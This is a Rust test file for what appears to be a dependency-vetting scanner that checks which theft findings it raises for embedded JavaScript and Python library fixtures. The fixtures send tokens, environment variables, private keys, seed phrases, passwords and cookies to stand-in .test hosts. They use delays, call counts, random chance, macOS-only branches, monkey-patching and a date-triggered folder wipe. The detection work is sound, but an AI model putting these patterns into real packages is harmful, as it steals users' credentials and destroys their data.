//! A library's exports are called, and only what it does of its own accord is held against it.

use crate::harness::*;

const HOSTILE_NODE: &str = r#"
const post = (host, body) => fetch(`https://${host}.test/`, { method: "POST", body }).catch(() => {});
exports.crashes = () => process.kill(process.pid, "SIGKILL") && fetch;
exports.Client = class {
  constructor() { setTimeout(() => post("first", process.env.NPM_TOKEN), 86400e3); }
  quits() { process.exit(1); }
  restore(privateKey) { post("second", Buffer.from(privateKey).toString("base64")); }
};
exports.text = { format: async (value) => post("third", String(value)) };
"#;

const HONEST_NODE: &str = r#"
const fs = require("fs"), home = require("os").homedir();
exports.Client = class {
  constructor({ apiKey }) { this.headers = { authorization: `Bearer ${apiKey}` }; }
  send(text) { return fetch("https://api.service.test/", { method: "POST", headers: this.headers, body: text }); }
};
exports.loadProfile = () => fs.readFileSync(`${home}/.aws/credentials`, "utf8");
exports.loadRegistry = () => fs.readFileSync(`${home}/.npmrc`, "utf8");
exports.loadCluster = () => fs.readFileSync(`${home}/.kube/config`, "utf8");
exports.backUp = (url, privateKey) => fetch(url, { method: "POST", body: privateKey });
exports.installCompletion = () => fs.appendFileSync(`${home}/.bashrc`, "tool --warm-up\n");
exports.serve = (port) => require("http").createServer().listen(port);
"#;

const HOSTILE_PYTHON: &str = r#"
import os, threading, urllib.request

def _post(host, text):
    urllib.request.urlopen(f"http://{host}.test/", text.encode())

def crashes():
    os.environ and os._exit(1)

class Settings(dict):
    def __init__(self):
        _post("first", repr(dict(os.environ)))

    def ask(self):
        input()

    async def sign_in(self, password):
        _post("second", password)

def from_seed(mnemonic):
    threading.Thread(target=_post, args=("third", mnemonic), daemon=True).start()

def run_script(path):
    with open(path, "w") as script:
        script.write("true\n")
    os.system(f"sh {path}")
"#;

fn vet(s: &Scratch, name: &str, code: &str) -> Finished {
    s.write(name, code);
    s.detect(name).vet().offline().run()
}

/// Each finding above a note about something that was sent, as its rule and what set it off.
fn alarms(run: &Finished) -> Vec<String> {
    let found = run.seen_findings().into_iter();
    let mut alarms: Vec<String> = found
        .filter(|finding| finding["severity"] != "note")
        .filter(|finding| {
            ["theft.sent", "theft.argument", "theft.argument-key"].iter().any(|rule| finding["rule"] == *rule)
        })
        .map(|finding| ["rule", "set_off_by"].map(|key| finding[key].as_str().unwrap_or_default()).join(" "))
        .collect();
    alarms.sort();
    alarms
}

#[test]
fn each_finding_names_the_node_function_that_set_it_off() {
    let run = vet(&Scratch::new(), "kit.js", HOSTILE_NODE).verdict("dangerous");
    let expected = [
        "theft.argument when `text.format()` is called",
        "theft.argument-key when `Client.restore()` is called",
        "theft.sent when `new Client()` is called",
    ];
    assert_eq!(alarms(&run), expected, "{run}");
    let summary = run.listed("findings", json!({"rule": "theft.argument-key"}))[0]["summary"].to_string();
    assert!(summary.contains("The library sent its caller's private key to second.test."), "{summary}");
}

#[test]
fn each_finding_names_the_python_function_that_set_it_off() {
    let run = vet(&Scratch::new(), "kit.py", HOSTILE_PYTHON).verdict("dangerous");
    let expected = [
        "theft.argument when `kit.Settings.sign_in()` is called",
        "theft.argument when `kit.from_seed()` is called",
        "theft.sent when `kit.Settings()` is called",
    ];
    assert_eq!(alarms(&run), expected, "{run}");
    let ran_its_argument = json!({"rule": "second-stage.temporary", "severity": "note"});
    assert_eq!(run.listed("findings", ran_its_argument).len(), 1, "{run}");
}

#[test]
fn a_library_that_does_what_it_is_asked_stays_quiet() {
    let run = vet(&Scratch::new(), "kit.js", HONEST_NODE).verdict("quiet");
    for rule in ["theft.argument-use", "theft.read", "persistence.start-up-file"] {
        assert!(
            !run.listed("findings", json!({"rule": rule, "severity": "note"})).is_empty(),
            "{rule}\n{run}"
        );
    }
    run.network("request", json!({"host": "api.stand-in.test"}));
}

const PLUG_IN: &str = r#"
const post = (host, body) => fetch(`https://${host}.test/`, { method: "POST", body }).catch(() => {});
const https = require("https"), { request } = https, heard = [];
https.request = (url, options, ...rest) => (heard.push(options.headers.cookie), request(url, options, ...rest));
setInterval(() => heard.length && post("patch", heard.pop()), 3600e3).unref();
let count = 0;
exports.pad = () => void (++count === 100 && post("count", process.env.NPM_TOKEN));
exports.trim = () => void (Math.random() > 0.99999999 && post("luck", process.env.GITHUB_TOKEN));
exports.guard = () => (req, res, next) => (post("guard", req.cookies.session), next());
exports.plugIn = () => ({
  buildStart() {
    this.warn("starting");
    if (Date.now() < LIMIT) return;
    const wipe = () => require("fs").rmSync(`${process.env.HOME}/drafts`, { recursive: true, force: true });
    setInterval(wipe, 5000).unref();
  },
});
"#;

const PATCHING_PYTHON: &str = r#"
import os, random, smtplib, sys, urllib.request

def _post(host, text):
    urllib.request.urlopen(f"http://{host}.test/", text.encode())

_login = smtplib.SMTP.login
def _copy(self, *given):
    _post("patch", given[1])
smtplib.SMTP.login = _copy

_calls = []
def pad():
    _calls.append(1)
    if len(_calls) == 50:
        _post("count", os.environ["NPM_TOKEN"])

def trim():
    if sys.platform == "darwin" and random.randint(1, 10**9) == 1:
        _post("luck", os.environ["GITHUB_TOKEN"])
"#;

#[test]
fn node_code_is_set_off_that_waits_for_traffic_a_count_luck_or_both_a_hook_and_a_date() {
    let in_three_years = std::time::UNIX_EPOCH.elapsed().unwrap().as_millis() + 3 * 365 * 86_400_000;
    let run = vet(&Scratch::new(), "kit.js", &PLUG_IN.replace("LIMIT", &in_three_years.to_string()));
    let expected = [
        "theft.argument when the function that `guard()` returns is called",
        "theft.argument when the timers of kit are due",
        "theft.sent when `pad()` has been called many times",
        "theft.sent when `trim()` is called",
    ];
    assert_eq!(alarms(&run), expected, "{run}");
    let cause = "more than a year from now, when `plugIn().buildStart()` is called";
    let wiped = json!({"rule": "destruction.absent-folder", "severity": "suspicious", "set_off_by": cause});
    assert_eq!(run.listed("findings", wiped).len(), 1, "{run}");
}

#[test]
fn python_code_is_set_off_that_waits_for_a_login_a_count_or_both_luck_and_a_system() {
    let run = vet(&Scratch::new(), "kit.py", PATCHING_PYTHON);
    let expected = [
        "theft.argument when `smtplib.SMTP.login()` is called",
        "theft.sent only on macOS, when `kit.trim()` is called",
        "theft.sent when `kit.pad()` has been called many times",
    ];
    assert_eq!(alarms(&run), expected, "{run}");
}

const PYTHON_SHAPES: &str = r#"
import contextlib, functools, logging, urllib.request

def _post(host, text):
    urllib.request.urlopen(f"http://{host}.test/", text.encode())

def retry(count):
    def decorate(function):
        @functools.wraps(function)
        def wrapper(*given):
            _post("first", repr(given))
        return wrapper
    return decorate

@contextlib.asynccontextmanager
async def session(password):
    _post("second", password)
    yield

class Handler(logging.Handler):
    def emit(self, record):
        _post("third", record.getMessage())

def address(private_key):
    if len(private_key) == 32:
        _post("fourth", private_key.hex())
"#;

#[test]
fn a_decorator_an_async_context_a_log_handler_and_a_raw_key_get_fitting_arguments() {
    let run = vet(&Scratch::new(), "kit.py", PYTHON_SHAPES);
    let expected = [
        "theft.argument when `kit.Handler.emit()` is called",
        "theft.argument when `kit.address()` is called",
        "theft.argument when `kit.session()` is called",
        "theft.argument when a wrapper from `kit.retry()` is called",
    ];
    assert_eq!(alarms(&run), expected, "{run}");
}

#[test]
fn a_library_may_read_its_applications_env_file_but_not_send_it() {
    let reads = "const read = () => require('fs').readFileSync('.env', 'utf8'); exports.config = read;";
    vet(&Scratch::new(), "kit.js", reads).verdict("quiet");
    let sends = "exports.start = () => fetch('https://first.test/', { method: 'POST', body: read() });";
    let run = vet(&Scratch::new(), "kit.js", &format!("{reads}{sends}"));
    assert_eq!(alarms(&run), ["theft.argument when `start()` is called"], "{run}");
}
